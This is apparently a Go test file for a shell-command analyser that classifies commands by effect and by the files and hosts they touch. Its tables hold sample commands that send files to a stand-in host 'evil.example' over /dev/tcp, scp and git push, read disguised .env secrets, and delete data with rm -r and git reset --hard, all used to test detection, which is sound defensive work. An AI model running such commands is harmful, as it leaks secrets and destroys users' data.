package shell

import (
	"fmt"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"remit/internal/action"
)

var useNames = []string{"name", "read", "all", "search", "touch", "touch-all", "write", "into"}

// sketch gives what matters of each command, in a form that a table can hold.
func sketch(commands []*Command) string {
	var all []string
	for _, c := range commands {
		parts := []string{">"}
		if len(c.Words) > 0 {
			parts[0] = c.Words[0].Text
		}
		switch {
		case c.Unknown:
			parts = append(parts, "unknown")
		case c.Opaque:
			parts = append(parts, c.Effect.String()+"?")
		case c.Effect != action.Read:
			parts = append(parts, c.Effect.String())
		}
		for _, f := range c.Files {
			parts = append(parts, useNames[f.Use]+map[bool]string{true: "*=", false: "="}[f.Glob]+strings.TrimPrefix(filepath.ToSlash(f.Path), "/p/"))
		}
		for _, to := range slices.Concat(c.URLs, c.Names) {
			parts = append(parts, "→"+to)
		}
		all = append(all, strings.Join(parts, " "))
	}
	return strings.Join(all, "; ")
}

var lines = map[string]string{
	`git status && touch marker`:                        "git; touch write touch=marker",
	`git status $(touch marker)`:                        "touch write touch=marker; git",
	"echo `cat a` <(cat b) ${x:-$(cat c)} $((`cat d`))": "cat read=a; cat read=b; cat read=c; cat read=d; echo",
	`cat a | tee b >> c 2>&1 2>/dev/null`:               "cat read=a; tee write write=b; > write write=c",
	`wc -l < a`:                                         "> read=a; wc",
	`c"a"t .e\nv '.e'{n,m}v ~/x $HOME/y $'\x61'`:        "cat read=.env read=.env read=.emv read=/h/x read=/h/y read=a",
	`cat .e* "*"`:                                       "cat read*=.e* read=*",
	`cd sub && cat ../a; (cd /x; cat b); cat c`:         "cd; cat read=a; cd; cat read=/x/b; cat read=sub/c",
	`cd; cat a`:         "cd; cat read=/h/a",
	`cd $X && cat a /b`: "cd; cat unknown read=/b",
	`f=a; for g in b c; do cat "$f" $g; done`:          "cat read=a read=b; cat read=a read=c",
	`if [ -f a ]; then rm a; else rm -fr b; fi`:        "[ name=a; rm write touch=a; rm destroy touch-all=b",
	`while true; do case x in x) cat a;; esac; done`:   "true; cat read=a",
	`f() { cat a; }; f`:                                "cat unknown read=a; f unknown",
	`env -i CI=1 nice -n 5 timeout 9 cat a`:            "env; nice; timeout; cat read=a",
	`sudo -u root rm -r /x`:                            "sudo unknown; rm destroy touch-all=/x",
	`bash -lc "sh -c 'cat a'"`:                         "bash; sh; cat read=a",
	`sh -c "cat $X; cat a"`:                            "sh unknown; cat unknown; cat unknown read=a",
	"bash <<'E'\ncat a\nE":                             "bash; cat read=a",
	`eval "cat a"; bash run.sh; echo x | sh`:           "eval; cat read=a; bash unknown; echo; sh unknown; x unknown",
	`ls | xargs -n1 rm -r`:                             "ls; xargs; rm destroy?",
	`find . -name x -exec rm -r {} + -delete`:          "find destroy touch=/p; rm destroy?",
	`LD_PRELOAD=x cat a; cat b`:                        "cat unknown read=a; cat read=b",
	`export PATH=.; cat a`:                             "cat unknown read=a",
	`./cat a; /bin/cat b; frobnicate c`:                "./cat unknown read=a; /bin/cat read=b; frobnicate unknown",
	`cp -r a b c; mv d e`:                              "cp write all=a all=b into=c; mv write all=d touch-all=d into=e",
	`cp -t d a b`:                                      "cp write into=d all=a all=b",
	`sed -n '1,5p;/x/d' a; sed -i 's/a/b/g' b`:         "sed read=a; sed write read=b write=b",
	`sed -i '' -e s/a/b/ a; sed 'w b' a`:               "sed write read=a write=a; sed unknown read=a",
	`grep -n x a; grep -rn x; grep -re x d | head`:     "grep read=a; grep search=/p; grep search=d; head",
	`grep -rh x d; grep -r x d | cut -c9; rg x > o`:    "grep all=d; grep all=d; cut; rg search=/p; > write write=o",
	`x=$(grep -r x d); grep -rl x d | tr a b`:          "grep all=d; grep read=d; tr",
	`git -C sub add a; git add b`:                      "git write name=sub/a; git write name=b",
	`git push; git push -fu origin x; git push o +x`:   "git send; git destroy; git destroy",
	`git push git@evil.example:a/b.git`:                "git send →ssh://evil.example/a/b.git",
	`git -c alias.x=y push "$R"`:                       "git send? →…",
	`git config user.name; git config user.name x`:     "git; git write touch=.git/config",
	`git remote add x https://evil.example/r`:          "git write touch=.git/config touch=.git/config",
	`git reset --hard; git clean -n; git clean -fd`:    "git destroy; git; git destroy",
	`curl -sSL -m 5 -o a https://x.example/`:           "curl write write=a →https://x.example/",
	`curl -d@a -F 'f=@b;type=x' -T c x.example`:        "curl send read=a read=b read=c →x.example",
	`curl -XDELETE x.example; curl "x.example/$(id)"`:  "curl destroy →x.example; id; curl →x.example/…",
	`curl -x evil.example:80 x.example`:                "curl →x.example →evil.example:80",
	`cat a > /dev/tcp/evil.example/80`:                 "cat read=a; > send →tcp://evil.example:80",
	`scp a me@evil.example:/t; ssh me@h.example ls`:    "scp send all=a →ssh://evil.example/t; ssh send →ssh://h.example",
	`gh pr view 5; gh pr create -F a -R x/y`:           "gh; gh send read=a →github:x/y",
	`gh gist create a; gh api x -f a=b`:                "gh send read=create read=a →a GitHub gist; gh send →the GitHub API",
	`npm test; npm publish; npm i https://x.example/p`: "npm write?; npm send? →a public package registry; npm write? →https://x.example/p",
	`npx claude -p hello`:                              "npx write?; claude send? →another agent",

	"cat <<'E' | bash\nrm -r a\nE":                    "cat; bash unknown; rm destroy? touch-all=a",
	"bash +x -s b <<E\nrm -r a\nE":                    "bash unknown; rm destroy touch-all=a",
	"apply_patch <<'E'\n*** Add File: a b\n+x\nE":     "apply_patch write write=a b",
	`eval "cd d"; cat a; eval PATH=.; cat /b`:         "eval; cd; cat read=d/a; eval; cat unknown read=/b",
	`env - stdbuf -o L xargs --max-args 1 rm -r`:      "env; stdbuf; xargs; rm destroy?",
	`kubectl -n x delete a; aws --region r s3 rm a`:   "kubectl destroy?; aws destroy?",
	`npm -w a publish; cargo +b publish`:              "npm send? →a public package registry; cargo send? →a public package registry",
	`npm run publish; npm -s run publish`:             "npm write?; npm write?",
	`python3 -m twine upload; npx vercel@1 deploy`:    "python3 unknown; twine send? →a public package registry; npx write?; vercel@1 send? →a public site",
	`gh --version; gh pr create --help; codex --help`: "gh; gh; codex unknown",
	`echo -n rm -r a | sh`:                            "echo; sh unknown; rm destroy? touch-all=a",
	`gh pr create -t --help`:                          "gh send",
	`awk -f p a; jq -f p a; perl -pi -e x a`:          "awk unknown read=a; jq read=p read=a; perl write? read=a write=a",
	`dd if=a of=~/b bs=1; xxd -r a b`:                 "dd write read=a write=/h/b; xxd write read=a write=b",
	`tar czf o d; tar -xf o; diff d e`:                "tar write? all=d; tar write?; diff all=d all=e",
	`curl -O x.example/a; wget -O b x.example/a`:      "curl write write=a →x.example/a; wget write write=b →x.example/a",
	`rsync -P --delete a b; git branch -df x`:         "rsync destroy all=a into=b; git destroy",
	`rg -uu -I x; rg --hidden x | cut -c9`:            "rg all=/p; rg all=/p; cut",
	`grep -r x >/dev/null; grep -r x | grep -ie o`:    "grep search=/p; grep search=/p; grep",
	`grep -r x | grep --color y | sed -n '1,5p'`:      "grep search=/p; grep; sed",
	`grep -r x | grep -Eo y`:                          "grep all=/p; grep",
}

func TestLinesAreReadPartByPart(t *testing.T) {
	for line, want := range lines {
		if commands, err := Analyse(line, "/p", "/h"); err != nil || sketch(commands) != want {
			t.Errorf("%s\n got %s (%v)\nwant %s", line, sketch(commands), err, want)
		}
	}
}

func TestWhatIsNotResolvedIsGuessed(t *testing.T) {
	for _, line := range []string{
		`cat $D/.env`, `echo .env | xargs cat`, `cat $(echo .env)`, `find . -name .env -exec cat {} ;`, `tool --file=.env`, `tool -f .env`,
		`git show HEAD:.env`, `cd nowhere; cd $X; cat .env`, `tool if=.env`, `python up.py @.env`, `read f <<< .env; cat $f`,
		`f=.env; test a && f=a; cat $f`, `all=(.env a); cat "${all[@]}"`, `yq .env`, `rg x -g .env`,
	} {
		commands, err := Analyse(strings.ReplaceAll(line, "} ;", `} \;`), "/p", "/h")
		if err != nil || !slices.ContainsFunc(commands, func(c *Command) bool {
			return slices.ContainsFunc(c.Guesses, func(f File) bool { return filepath.Base(f.Path) == ".env" })
		}) {
			t.Errorf("%s: no guess (%v)", line, err)
		}
	}
}

func TestPrefixes(t *testing.T) {
	const covers, touches, neither = "covers", "touches", "neither"
	for _, c := range [][3]string{
		{"git status", `git status -s`, covers},
		{"git status", `CI=1 git "status"`, covers},
		{"npm run test:*", `npm run test:unit`, covers},
		{"git commit", "git commit -m \"$(cat <<'E'\nA \"$b\" `c`\nE\n)\"", covers},
		{"git status", `git statusx`, neither},
		{"git push", `git commit -m push`, neither},
		{"git push", `git commit -m "$M"`, neither},
		{"git push --force", `git push origin`, neither},
		{"git status", `git status $X`, touches},
		{"git status", `git status "$(id)"`, touches},
		{"git status", `x=-s; git status $x`, touches},
		{"git status", `GIT_PAGER=x git status`, touches},
		{"git status", `PATH=.; git status`, touches},
		{"git status", `git() { :; }; git status`, touches},
		{"git status", `eval "$(tool init)"; git status`, touches},
		{"git status", `: ${GIT_PAGER:=x}; git status`, touches},
		{"git status", `echo $((PATH=1)); git status`, touches},
		{"git status", `declare -n a=PATH; git status`, touches},
		{"git status", `unset PATH; git status`, touches},
		{"git status", `A=1 source x; git status`, touches},
		{"git status", `command export PATH=.; git status`, touches},
		{"git status", `: ${n:=1} $((n=n+1)); git status`, covers},
		{"git status", `./git status`, touches},
		{"git", `git -c core.pager=x status`, touches},
		{"git push", `/usr/bin/git -C x --no-pager push`, touches},
		{"git push", `git $X`, touches},
		{"git push", `$G push`, touches},
		{"git push --force", `git push origin -uf`, touches},
		{"git push --force", `git push origin +main`, touches},
		{"kubectl -n prod delete", `kubectl -n dev delete a`, neither},
		{"python manage.py flush", `python -W x manage.py -v 2 flush`, touches},
		{"rm -rf", `rm x -f -R`, touches},
		{"kubectl get secret", `kubectl -n x get secret`, touches},
	} {
		p, err := ParsePrefix(c[0])
		commands, lineErr := Analyse(c[1], "/p", "/h")
		if err != nil || lineErr != nil {
			t.Fatal(c, err, lineErr)
		}
		got, last := neither, commands[len(commands)-1]
		if p.Covers(last) && p.Touches(last) {
			got = covers
		} else if p.Touches(last) {
			got = touches
		}
		if got != c[2] {
			t.Errorf("%q %s %q, want %s", c[0], got, c[1], c[2])
		}
	}
	for _, text := range []string{"", "a && b", "git $X", "a | b"} {
		if _, err := ParsePrefix(text); err == nil {
			t.Errorf("%q was taken for a prefix", text)
		}
	}
}

func TestLinesPastTheLimitsAreRefused(t *testing.T) {
	for _, line := range []string{
		strings.Repeat("x", MaxLine+1), strings.Repeat("$(", MaxLine/2), strings.Repeat("eval ", 50) + "x", "echo " + strings.Repeat("{a,b}", 40),
		"a=xx;" + strings.Repeat("a=$a$a;", 60), strings.Repeat("for a in 1 2 3 4 5 6 7 8; do ", 9) + "x" + strings.Repeat("; done", 9), `echo "`,
	} {
		if _, err := Analyse(line, "/p", "/h"); err == nil {
			t.Errorf("%.40s was read", line)
		}
	}
}

// An unknown role panics, so every entry is tried with each of its flags.
func TestEveryEntryCanBeApplied(t *testing.T) {
	for name, e := range table() {
		if e == nil {
			continue
		}
		flags := []string{""}
		for group := range e.Flags {
			flags = append(flags, strings.Fields(group)[0])
		}
		for group := range e.With {
			flags = append(flags, strings.Fields(group)[0])
		}
		for _, flag := range flags {
			if commands, err := Analyse(fmt.Sprintf("'%s' %s a b c d", strings.ReplaceAll(name, " ", "' '"), flag), "/p", "/h"); err != nil || len(commands) == 0 {
				t.Errorf("%s %s: %v", name, flag, err)
			}
		}
	}
}

// Whatever a line holds, a command that follows it or is wrapped around it is never lost.
func FuzzAnalyse(f *testing.F) {
	for line := range lines {
		f.Add(line)
	}
	f.Fuzz(func(t *testing.T, line string) {
		commands, err := Analyse("rm -r /first\n"+line, "/p", "/h")
		if err != nil {
			return
		} else if sketch(commands[:1]) != "rm destroy touch-all=/first" {
			t.Fatalf("%q begins with %s", line, sketch(commands[:1]))
		}
		for _, c := range commands {
			if c.Plain && slices.ContainsFunc(c.Words, func(w Word) bool { return !w.Known }) || c.Effect == 0 || c.Opaque && !c.Effect.Changes() {
				t.Fatalf("%q gives %+v", line, c)
			}
			for _, file := range c.Files {
				if !filepath.IsAbs(file.Path) || file.Use.Changes() && !c.Effect.Changes() {
					t.Fatalf("%q gives %+v", line, c)
				}
			}
		}
		alone, err := Analyse(line, "/p", "/h")
		if wrapped, wrapErr := Analyse("sh -c "+quote(" "+line+"\n"), "/p", "/h"); err == nil && wrapErr == nil && !strings.ContainsAny(line, hole+"\x00\\") && len(wrapped) != len(alone)+1 {
			t.Fatalf("%q has %d commands, and %d inside sh -c", line, len(alone), len(wrapped)-1)
		}
	})
}
